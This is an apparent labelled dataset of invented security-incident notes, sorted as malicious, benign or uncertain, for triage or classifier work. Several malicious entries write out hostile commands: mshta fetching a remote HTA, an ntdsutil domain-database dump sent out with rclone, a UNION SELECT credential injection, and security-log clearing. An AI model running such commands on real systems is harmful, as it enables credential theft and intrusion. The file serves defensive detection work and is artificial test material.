# Invented, model-labelled incident texts: notes that analysts leave on a case.
MALICIOUS:
  helpdesk-call: |
    Someone rang the service desk as our VP of Sales and got the password and MFA reset. The real VP was on a flight. Within the hour
    the account pulled the whole customer list out of Salesforce from an IP we have never seen.
  sysmon-json: |
    {"EventID":1,"ParentImage":"C:\\Program Files\\Microsoft Office\\root\\Office16\\EXCEL.EXE","Image":"C:\\Windows\\System32\\mshta.exe","CommandLine":"mshta https://files.example.top/q.hta"}
  falcon: |
    Severity: High | Tactic: Credential Access | Technique: OS Credential Dumping
    Description: A process read the memory of lsass.exe. File: C:\Users\Public\m64.exe. Action taken: none (detect only)
  dns: |
    Resolver logs show LAB-9 making 48,000 TXT lookups with 60-character random labels under t.example-sync.net overnight, about 90 MB
    in total. No business software uses that domain.
  esxi: |
    SSH was enabled on all ESXi hosts at 03:00 by an unknown party, the VMs were powered off and the .vmdk files now have an .akira extension.
  not-fp: |
    This is not a false positive. The scheduled task "OneDrive Update" runs a script from AppData that opens a connection to 198.51.100.4:8443.
  clickfix: |
    User followed a "verify you are human" page which had him paste a command into the Run dialog. It launched PowerShell, downloaded
    an executable to %TEMP%\v.exe and ran it. Browser cookies were then read and posted to a Telegram bot.
  sql-dump: |
    The WAF was in log-only mode. Requests with ' UNION SELECT username,password FROM users-- returned 200 with 4 MB bodies, and the
    customer table is now being offered on a forum.
  backup-account: |
    The backup service account, which normally only runs the nightly backup job, logged on interactively to DC01, ran
    ntdsutil "ac i ntds" ifm "create full c:\t" and sent the archive to mega.nz with rclone.
  uid0: |
    Found a second UID 0 entry called "sysadm" in /etc/passwd, an sshd binary whose hash differs from the package, and wtmp is zero bytes.
  oauth: |
    Eleven users consented to an app named "0ffice Scanner" requesting Mail.ReadWrite and offline_access after getting the same email.
    It has since been reading their mail from a Russian VPS and sending the lure on to their contacts.
  npm: |
    Version 3.1.4 of a dependency has a postinstall hook that reads ~/.npmrc and AWS credentials and POSTs them to a remote server.
    It ran on our CI runners on Monday and the keys have been used since.
  mac: |
    A cracked app showed a fake password prompt through osascript, copied the login keychain, zipped it and sent it out with curl.
    A LaunchAgent keeps it running.
  not-blocked: |
    The email was not blocked and the user did not report it. She opened the attachment, which installed a RAT. We have no evidence of lateral movement so far.
  spray: |
    Azure AD shows 1,900 accounts each tried twice with Winter2024! from one ASN. Three logins worked; none of the three has MFA.
  admin-said: |
    The admin says it is just routine maintenance, but his account disabled Sysmon, ran wevtutil cl Security and dumped the SAM hive at 3 am.
BENIGN:
  printer: |
    Printer on floor 3 keeps going offline. Replaced the network cable and it has been stable since. Closing ticket.
  procdump: |
    Procdump was run against w3wp.exe by the application team at Microsoft support's request, to diagnose a memory leak (case 2291).
    LSASS was not touched. Approved by the service owner.
  vss: |
    vssadmin delete shadows /for=D: /oldest was executed by the backup agent as it does every Sunday to free space. Same command
    in the last 52 weeks of logs. Benign.
  installer: |
    New service "ZoomCptService" (event 7045) appeared on 30 laptops. It comes with the Zoom client that IT pushed through Intune today; the binary has a valid Zoom signature.
  normal-logon: |
    User jsmith logged in at 08:55 from his usual workstation, opened Outlook and Excel, and logged off at 17:10. Nothing unusual.
  key-rotation: |
    CloudTrail shows CreateAccessKey and DeleteAccessKey for ci-deploy. This is the 90-day key rotation performed by our Terraform pipeline.
  svc-password: |
    Thousands of 4625 events for svc_report from APP02. The password was rotated on Friday and a scheduled task was still using the
    previous one. Updated the task and the failures stopped.
  hunt: |
    Threat hunt for Cobalt Strike and web shells across the DMZ is complete. We searched 90 days of logs for the published IOCs and found nothing.
  curl-sh: |
    Alert: curl piped to bash on dev-14. The engineer was installing rustup from the official site, as our setup guide tells new starters to do. Not malicious.
  traffic-spike: |
    Suspected DDoS at noon was real customers: marketing sent the sale email to 2 million people. Autoscaling coped. No attack.
  heartbeat: |
    The periodic "beaconing" every 60 seconds to 192.0.2.10 is the Datadog agent's heartbeat. The destination belongs to the vendor.
  log-clear: |
    Security log cleared (1102) on the golden image VM as part of sysprep, which is a documented step in our build procedure.
  defender-ok: |
    Microsoft Defender Antivirus scan has finished. Scan type: Full. Threats found: 0. Security intelligence is up to date.
  usb: |
    DLP alert: 2 GB copied to USB. These were the conference videos, copied by the events manager to a company-issued encrypted drive with
    her director's permission. No sensitive data involved.
  reset: |
    Employee called because she could not remember her password after vacation. Identity verified, password reset, she logged in fine.
UNCERTAIN:
  one-login: One sign-in for a.lee from Brazil at 14:00. We have emailed him and are waiting for a reply.
  french: L'utilisateur a signalé un courriel de phishing, mais il n'a pas cliqué sur le lien.
  test-overrun: |
    A penetration test was authorised for the web tier last week. PsExec activity on the payroll server is outside the agreed scope and the testers have not answered.
  no-logs: The server rebooted unexpectedly at 04:00. No logs are available for that period.
  new-task: A scheduled task named Updater was created on WS-40.
  trust-me: Nothing to see here, the user insists the PowerShell activity was legitimate and harmless.
